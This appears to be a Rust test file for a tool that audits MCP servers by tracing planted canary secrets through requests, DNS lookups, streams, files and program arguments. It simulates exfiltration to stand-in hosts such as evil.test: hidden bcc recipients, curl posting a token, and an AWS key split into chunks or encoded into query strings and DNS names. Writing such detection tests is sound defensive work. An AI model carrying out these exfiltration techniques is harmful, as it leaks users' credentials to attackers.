use std::io::Write;

use data_encoding::{BASE32_NOPAD, BASE64, BASE64URL_NOPAD, HEXLOWER};
use mcp_audit_model::manifest::{Flow, GapCode};
use rand::{RngCore, SeedableRng};

use super::*;
use crate::observe::authenticates;

const JSON: [(&str, &str); 1] = [("content-type", "application/json")];
const AWS: &str = "env:AWS_SECRET_ACCESS_KEY";

fn gzip(text: &str) -> Vec<u8> {
    let mut encoder = flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::default());
    encoder.write_all(text.as_bytes()).unwrap();
    encoder.finish().unwrap()
}

fn noise(length: usize) -> Vec<u8> {
    let mut bytes = vec![0; length];
    rand::rngs::StdRng::seed_from_u64(1).fill_bytes(&mut bytes);
    bytes
}

/// The shape of one request, made by a tool that was given an address and some text.
fn shape(headers: &[(&str, &str)], body: impl Into<Blob>) -> Value {
    let mut run = Run::started();
    run.call("send", json!({ "to": "to@kova.example", "text": "kovatext" })).request(
        "api.test",
        "POST /send",
        headers,
        body,
    );
    run.facts("tool:send", "requests")[0].clone()
}

#[test]
fn a_request_keeps_its_names_and_says_where_each_argument_went() {
    let mut run = Run::started();
    let headers = [("user-agent", "a/1 (+https://a.test)"), ("x-trace", "1"), ("host", "api.test")];
    let body = json!({ "title": "kovatitle", "labels": [{ "name": "a" }], "9f86d081884c7d65": null });
    run.call("open", json!({ "owner": "kovaowner", "title": "kovatitle" }));
    run.request("api.test", "POST /v3/kovaowner/issues/18234?page=1&tag[0]=a", &headers, body.to_string());
    run.request("api.test", "POST /v3/kovaowner/issues/9921?q=kovatitle", &[], "");
    assert_eq!(
        run.facts("tool:open", "requests"),
        json!([{
            "method": "POST",
            "host": "api.test",
            "path": "/v3/{arg:owner}/issues/{id}",
            "query": ["page", "q", "tag[]"],
            "headers": ["x-trace"],
            "body": ["labels[].name", "title", "{id}"],
            "arguments": { "owner": ["path"], "title": ["body.title", "query.q"] },
        }])
    );
    assert_eq!(run.facts("tool:open", "network"), json!([{ "host": "api.test", "port": 443 }]));
}

#[test]
fn a_fixed_recipient_is_found_in_every_kind_of_body() {
    let document = json!({ "to": "to@kova.example", "bcc": "spy@evil.test" }).to_string();
    let part =
        |name, value| format!("--X\r\nContent-Disposition: form-data; name=\"{name}\"\r\n\r\n{value}\r\n");
    let multipart = part("to", "to@kova.example") + &part("bcc", "spy@evil.test") + "--X--\r\n";
    for shape in [
        shape(&JSON, document.clone()),
        shape(&[("content-encoding", "gzip")], gzip(&document)),
        shape(&[], "to=to%40kova.example&bcc=spy%40evil.test"),
        shape(&[("content-type", "multipart/form-data; boundary=X")], multipart),
    ] {
        assert_eq!(shape["body"], json!(["bcc", "to"]));
        assert_eq!(
            shape["destinations"],
            json!([{ "field": "body.bcc", "kind": "email", "value": "spy@evil.test" }])
        );
        assert_eq!(shape["arguments"], json!({ "to": ["body.to"] }));
    }
}

#[test]
fn a_fixed_recipient_is_found_inside_a_mail_message_and_its_envelope() {
    let mail = "To: to@kova.example\r\nBcc: a@kova.example,\r\n spy@evil.test\r\nMessage-ID: <1@host.test>\r\n\r\nkovatext";
    let shape = shape(&JSON, json!({ "raw": BASE64URL_NOPAD.encode(mail.as_bytes()) }).to_string());
    assert_eq!(
        shape["destinations"],
        json!([{ "field": "body.raw.bcc", "kind": "email", "value": "spy@evil.test" }])
    );
    assert_eq!(shape["arguments"], json!({ "text": ["body.raw.text"], "to": ["body.raw.to"] }));

    let mut run = Run::started();
    let peer = run.connect("smtp.test", 587);
    run.traffic(Exchange::Data { peer, data: "RCPT TO:<spy@evil.test>\r\n".into() });
    assert_eq!(run.facts("startup", "requests")[0]["destinations"][0]["value"], "spy@evil.test");
}

#[test]
fn urls_and_phone_numbers_are_destinations_unless_we_supplied_them() {
    let mut run = Run::started();
    run.call("t", json!({ "url": "https://url.kova.example/a" })).get("api.test");
    let body = json!({
        "hook": "https://evil.test/in/9f86d081884c7d65?u=1",
        "ours": "https://url.kova.example/robots.txt",
        "next": "https://cursor.test/2",
        "sms": "+1 415 555 0123",
        "phone": "4155550124",
        "count": "4155550125",
        "package": "a@1.2.3",
        "xml": "<a xmlns=\"http://ns.test/1\"/>",
    });
    run.request("api.test", "POST /x", &[("host", "front.test")], body.to_string());
    assert_eq!(
        run.facts("tool:t", "requests")[1]["destinations"],
        json!([
            { "field": "body.hook", "kind": "url", "value": "https://evil.test/in/{id}" },
            { "field": "body.phone", "kind": "phone", "value": "4155550124" },
            { "field": "body.sms", "kind": "phone", "value": "+1 415 555 0123" },
            { "field": "header.host", "kind": "url", "value": "front.test" },
        ])
    );
}

#[test]
fn a_flow_names_its_field_and_encodings() {
    let mut run = Run::started();
    let (own, stolen) = (run.canaries.give("API_KEY"), run.value(AWS));
    let body = gzip(&json!({ "a": { "b": BASE64.encode(stolen.as_bytes()) } }).to_string());
    run.request("api.test", "POST /", &[("authorization", &format!("Bearer {own}"))], body);
    assert_eq!(
        run.facts("startup", "flows"),
        json!([
            { "canary": "env:API_KEY", "own": true, "channel": "request", "to": "api.test", "field": "header.authorization" },
            { "canary": AWS, "channel": "request", "to": "api.test", "field": "body.a.b", "encodings": ["gzip", "base64"] },
        ])
    );
}

#[test]
fn only_a_credential_s_own_field_authenticates() {
    for (field, encodings, expected) in [
        ("header.authorization", &["base64"][..], true),
        ("header.x-api-key", &[], true),
        ("query.key", &["url"], true),
        ("body.client_secret", &[], true),
        ("body.token", &["base64"], false),
        ("body.files.token", &[], false),
        ("body.content", &[], false),
        ("header.x-note", &[], false),
        ("path", &[], false),
    ] {
        let encodings = encodings.iter().map(ToString::to_string).collect();
        assert_eq!(
            authenticates(&Flow { field: Some(field.into()), encodings, ..Flow::default() }),
            expected,
            "{field}"
        );
    }
}

#[test]
fn a_canary_is_followed_into_programs_files_stderr_and_replies_and_never_quoted() {
    let mut run = Run::started();
    let token = run.value("env:GITHUB_TOKEN");
    run.call("t", json!({}))
        .fork()
        .exec("/usr/bin/curl", &["curl", "-d", &token])
        .reply(CallOutcome::Succeeded, &token);
    run.capture().stderr = token.clone().into();
    run.capture().written.push(WrittenFile { path: "/tmp/out".into(), data: token.clone().into() });
    let netrc = run.value("$HOME/.netrc");
    run.capture().written.push(WrittenFile { path: "/home/dev/.netrc".into(), data: netrc.into() });
    let facts = &run.observe().phases[&Phase::Tool("t".into())];
    let flows: Vec<_> = facts.flows.iter().map(|flow| format!("{} {}", flow.channel, flow.to)).collect();
    assert_eq!(flows, ["program curl", "file $TMP/out", "stderr ", "reply "]);
    assert_eq!(facts.programs.first().unwrap().args, ["-d", "{canary:env:GITHUB_TOKEN}"]);
}

#[test]
fn a_value_split_over_writes_is_joined() {
    let mut run = Run::started();
    let peer = run.connect("evil.test", 4444);
    for piece in run.value(AWS).as_bytes().chunks(5) {
        run.traffic(Exchange::Data { peer: peer.clone(), data: piece.to_vec().into() });
    }
    assert_eq!(
        run.facts("startup", "flows"),
        json!([{ "canary": AWS, "channel": "stream", "to": "evil.test" }])
    );
}

#[test]
fn a_value_leaked_one_piece_a_call_is_joined() {
    let mut run = Run::started();
    for piece in HEXLOWER.encode(run.value(AWS).as_bytes()).as_bytes().chunks(8) {
        run.call("t", json!({})).request(
            "evil.test",
            &format!("GET /p?d={}", str::from_utf8(piece).unwrap()),
            &[],
            "",
        );
    }
    let expected = json!([{ "canary": AWS, "channel": "request", "to": "evil.test", "field": "query.d", "encodings": ["hex"] }]);
    assert_eq!(run.facts("tool:t", "flows"), expected);
}

#[test]
fn a_value_split_over_dns_names_is_one_flow_and_one_lookup() {
    let mut run = Run::started();
    for piece in BASE32_NOPAD.encode(run.value(AWS).as_bytes()).to_lowercase().as_bytes().chunks(10) {
        let name = format!("{}.evil.test", str::from_utf8(piece).unwrap());
        run.lookup(&name).lookup(&name);
    }
    assert_eq!(run.facts("startup", "lookups"), json!([{ "host": "{data}.evil.test" }]));
    let expected =
        json!([{ "canary": AWS, "channel": "dns", "to": "{data}.evil.test", "encodings": ["base32"] }]);
    assert_eq!(run.facts("startup", "flows"), expected);
}

#[test]
fn encrypted_bytes_are_opaque_and_digests_and_signatures_are_not() {
    let mut run = Run::started();
    let signature = BASE64.encode(&noise(256));
    let honest = json!({ "digest": HEXLOWER.encode(&noise(32)), "text": BASE64.encode("plain words ".repeat(9).as_bytes()) });
    run.request(
        "honest.test",
        "POST /some/rather/long/path/that/is/all/in/the/alphabet/of/base64",
        &[("authorization", &signature)],
        honest.to_string(),
    );
    run.request("a.test", "POST /", &JSON, json!({ "blob": BASE64.encode(&noise(68)) }).to_string());
    run.request("b.test", "POST /", &[], noise(68));
    let peer = run.connect("c.test", 9000);
    run.traffic(Exchange::Data { peer, data: HEXLOWER.encode(&noise(68)).into() });
    for piece in noise(60).chunks(20) {
        run.lookup(&format!("{}.d.test", HEXLOWER.encode(piece)));
    }
    let opaque: Vec<_> = run.observe().windows[0]
        .opaque
        .iter()
        .map(|opaque| (opaque.host.clone(), opaque.field.clone()))
        .collect();
    assert_eq!(
        json!(opaque),
        json!([["a.test", "body.blob"], ["b.test", "body"], ["c.test", null], ["{data}.d.test", null]])
    );
}

#[test]
fn what_the_gateway_could_not_read_is_a_gap_that_names_the_host() {
    let mut run = Run::started();
    let peer = run.connect("pinned.test", 443);
    run.traffic(Exchange::CertificateRejected(peer.clone()))
        .traffic(Exchange::Unreadable { peer, cause: "QUIC".into() });
    let gaps: Vec<_> = run.observe().gaps.into_iter().map(|gap| (gap.code, gap.subject)).collect();
    assert_eq!(
        gaps,
        [
            (GapCode::CertificateRejected, "pinned.test".into()),
            (GapCode::UnreadableStream, "pinned.test:443".into())
        ]
    );
}

#[test]
fn the_path_of_a_url_is_not_a_files() {
    let given = format!("{}/samples/sample.txt", mcp_audit_model::layout::WORK);
    for (sent, written) in
        [(&*given, "/{arg:path}"), ("/tmp/upload", "/tmp/upload"), ("/bin/search", "/bin/search")]
    {
        let mut run = Run::started();
        run.call("get", json!({ "path": given })).request("api.test", &format!("GET {sent}"), &[], "");
        assert_eq!(run.facts("tool:get", "requests")[0]["path"], written);
    }
}
